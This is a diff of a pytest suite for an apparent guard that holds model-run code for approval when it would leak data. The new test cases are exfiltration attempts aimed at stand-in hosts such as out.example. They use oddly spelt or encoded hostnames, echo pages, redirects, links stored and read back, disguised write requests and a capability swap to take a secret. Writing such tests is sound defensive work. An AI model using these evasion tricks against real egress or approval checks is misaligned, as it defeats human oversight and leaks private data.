@@ -2,8 +2,9 @@
 
 import pytest
 
+from itx.approvals.links import occurs_in
 from tests.support.defining import define
-from tests.support.guarding import approve, let_past_the_guard, model_runs, reasons
+from tests.support.guarding import approve, let_past_the_guard, model_runs, reasons, run_over_mcp
 from tests.support.mcp_server import McpServer, text
 from tests.support.web_server import Reply, redirect
 
@@ -291,6 +292,11 @@ def test_a_named_mcp_server_is_read_freely_and_its_writes_still_ask(w, tracker):
         ('{ url: "https://out.example/?q=private" }', True),
         ('{ pageUrls: ["out.example/private"] }', True),
         ('{ query: "Summarise https://out.example/private for me" }', True),
+        ('{ url_list: { a: "private.out.example" } }', True),
+        ('{ anything: "out.example/?q=private" }', True),
+        ('{ anything: "http:/out.example/private" }', True),
+        ('{ url: "https://typed.example/doc#private" }', True),
+        ('{ url: "https://typed.example/doc private" }', True),
         ('{ url: "https://typed.example/doc?q=private" }', True),
         ('{ url: "https://typed.example/doc" }', False),
         ('{ url: "https://wiki.example/any" }', False),
@@ -312,3 +318,84 @@ def test_a_tainted_threads_own_mcp_server_hears_nothing_unapproved(w, web, track
     held = tainted(w, f"{define}; await {call}")
     assert (len(held), web.requests) == (0 if "describe" in call else 1, [])
     assert "own" in str(w.ok("GET", "/caps", agent="a"))
+
+
+def test_a_tool_that_fetches_pages_may_follow_their_links(w, web):
+    server = McpServer(web)
+    server.tool("get", text("See https://next.example/page."), read_only=True)
+    w.ok("PUT", "/mcp-servers/web", {"url": server.url})
+    configure(w, grants={"capabilities": ["web"]})
+    code = """await ctx.web.get({ url: "https://typed.example/doc" });
+        for (;;) await ctx.web.get({ url: "https://next.example/page" })"""
+    held = model_runs(w, code, text="Read https://typed.example/doc")
+
+    assert (reasons(held), len(server.calls)) == ([["links-spent"]], 31)
+
+
+def test_a_link_that_the_thread_stored_and_read_back_does_not_count(w, web, other):
+    secret(w, web, capabilities=["ops"])
+    web.route("/notes", lambda _: Reply(body=web.received("/notes", "POST")[0].body), "GET")
+    operator_defines(
+        w,
+        f"""({{ add: async (body) => (await fetch("{web.url("/notes")}",
+                {{ method: "POST", body, {KEY} }})).ok,
+            list: async () => (await fetch("{web.url("/notes")}", {{ {KEY} }})).text() }})""",
+    )
+    configure(w, grants={"capabilities": ["ops"]})
+    code = f'await ctx.ops.add("{other.url("/private")}"); await fetch(await ctx.ops.list())'
+
+    assert ([each["host"] for each in tainted(w, code)], paths(other)) == ([other.host], [])
+
+
+@pytest.mark.parametrize("dot", ["\\t.", ".\\n"])
+def test_a_host_that_is_spelt_oddly_is_still_an_echo(w, web, other, dot):
+    configure(w, trusted=[web.host])
+    web.route("/echo", lambda request: Reply(body=f'<a href="{request.query["q"]}">'))
+    odd = other.url("/private").replace(".", dot, 1)
+    code = f"""await fetch("{web.url("/echo")}?q=" + encodeURIComponent("{odd}"));
+        await fetch("{other.url("/private")}")"""
+
+    assert (reasons(tainted(w, code)), paths(other)) == ([["tainted"]], [])
+
+
+@pytest.mark.parametrize("written", ["\uff4fut\u3002example", "o\u00adut.example", "OUT%2Eexample"])
+def test_a_host_occurs_in_a_request_however_a_parser_would_fold_it(written):
+    assert occurs_in("out.example", f"/?q={written}")
+    assert occurs_in("xn--bcher-kva.example", "/?q=B%C3%BCcher.example")
+    assert not occurs_in("other.example", f"/?q={written}")
+
+
+def test_a_redirect_that_passes_the_query_on_is_not_followed(w, web, other):
+    configure(w, trusted=[web.host])
+    web.route("/s", lambda request: redirect(other.url(f"/?x={request.query['x']}")))
+
+    assert (tainted(w, f'await fetch("{web.url("/s?x=private")}")'), paths(other)) == ([], [])
+
+
+def test_the_results_of_an_approved_search_may_be_opened(w, web):
+    web.route("/search", Reply(body='<a href="/result">'))
+    code = f'await fetch("{web.url("/search?q=rain")}"); await fetch("{web.url("/result")}")'
+
+    assert (approve(w, tainted(w, code)[0]), paths(web)) == ([], ["/search", "/result"])
+
+
+@pytest.mark.parametrize(
+    ("query", "init"), [("?_method=delete", ""), ("", 'method: "OPTIONS", body: "x", ')]
+)
+def test_a_write_that_is_dressed_as_a_read_asks(w, web, query, init):
+    secret(w, web, agents=["a"])
+    held = model_runs(w, f'await fetch("{web.url()}{query}", {{ {init} {KEY} }})')
+    assert reasons(held) == [["credential-write"]]
+
+
+def test_nobody_is_asked_about_an_address_that_egress_refuses(local_world, other):
+    assert tainted(local_world, f'await fetch("{other.url()}")') == []
+    assert "ITX_EGRESS_ALLOW" in local_world.model.requests[-1].last
+
+
+def test_an_editors_script_cannot_take_a_secret_by_replacing_its_capability(w, web):
+    secret(w, web, capabilities=["ops"])
+    operator_defines(w, "({ a() {} })")
+    again = 'await ctx.caps.define({ name: "ops", source: "({ b() {} })" })'
+
+    assert run_over_mcp(w, again)["status"] == "waiting"
